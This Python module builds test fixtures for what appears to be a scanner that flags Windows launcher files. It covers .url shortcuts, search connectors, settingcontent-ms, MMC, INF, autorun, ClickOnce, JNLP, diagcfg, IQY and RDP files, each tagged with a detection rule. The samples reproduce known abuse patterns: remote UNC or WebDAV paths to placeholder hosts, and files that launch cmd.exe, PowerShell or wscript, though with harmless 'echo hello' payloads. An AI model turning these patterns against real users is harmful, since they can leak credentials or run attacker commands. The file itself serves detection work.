"""Small text files that Windows hands to a program. The rules' own samples show more of them."""

from common import wide

SHARE, OPENS = "windows-file-reaches-share", "windows-file-opens-program"
COMMAND = "shortcut-runs-command"
FILES = {
    "icon.url": ("[InternetShortcut]\nURL=https://a.test/\nIconFile=\\\\share.example\\a.ico\n", SHARE),
    "folder.url": ("[InternetShortcut]\nURL=C:\\a.txt\nWorkingDirectory=\\\\dav.example@80\\a\n", SHARE),
    "share.url": ("[InternetShortcut]\nURL=file://share.example/a/b.zip/c.vbs\n", OPENS),
    "local.url": ("[InternetShortcut]\nURL=file:///C:/Windows/System32/calc.exe\n", OPENS),
    "search.searchConnector-ms": ("<searchConnectorDescription><simpleLocation><url>\\\\share.example\\a</url>"
                                  "</simpleLocation></searchConnectorDescription>", SHARE),
    "setting.settingcontent-ms": ("<PCSettings><DeepLink>%windir%\\system32\\cmd.exe /c echo hello</DeepLink>"
                                  "</PCSettings>", COMMAND),
    "task.msc": ('<MMC_ConsoleFile><Task Type="CommandLine" Command="powershell.exe">'
                 '<CommandLine Params="echo hello"/></Task></MMC_ConsoleFile>', COMMAND),
    "setup.inf": ("[DefaultInstall]\nRunPreSetupCommands=First\n[First]\n%Tool% /c echo hello\n[Strings]\n"
                  'Tool="cmd.exe"\n', COMMAND),
    "autorun.inf": ("[AutoRun]\nopen=wscript.exe hello.vbs\n", COMMAND),
    "start.application": ('<asmv1:assembly><deploymentProvider codebase="https://a.test/a.application"/>'
                          "</asmv1:assembly>", OPENS),
    "start.jnlp": ('<jnlp codebase="https://a.test/"><resources><jar href="a.jar"/></resources></jnlp>', OPENS),
    "mend.diagcfg": ('<PackageConfiguration><Package Path="\\\\dav.example@80\\a"/></PackageConfiguration>', SHARE),
    "table.iqy": ("WEB\n1\nhttps://a.test/table\n", "excel-web-query"),
    "desk.rdp": ("full address:s:203.0.113.9\nredirectsmartcards:i:1\n", "remote-desktop-shares-drives"),
}


def build(out):
    for name, (content, rule) in FILES.items():
        for prefix, data in {"": content.encode(), "wide-": wide("\ufeff" + content.replace("\n", "\r\n"))}.items():
            gap = "not_run" if name.endswith(".url") else "unsupported"
            out.add(prefix + name, data, None, rules=[rule], gaps=[gap])
    out.add("unnamed", FILES["desk.rdp"][0].encode(), "launcher", features=["remote_desktop"])
    out.add("bookmark.url", b"[InternetShortcut]\nURL=https://a.test/\n", "shortcut", verdict="inconclusive",
            urls=["https://a.test/"])
    out.add("driver.inf", b"[Version]\nClass=Printer\n[Install]\nCopyFiles=Files\n[Files]\na.dll\n", "launcher",
            verdict="inconclusive", features=[])
    out.ordinary("index.theme", b"[Icon Theme]\nName=Plain\n", "text")
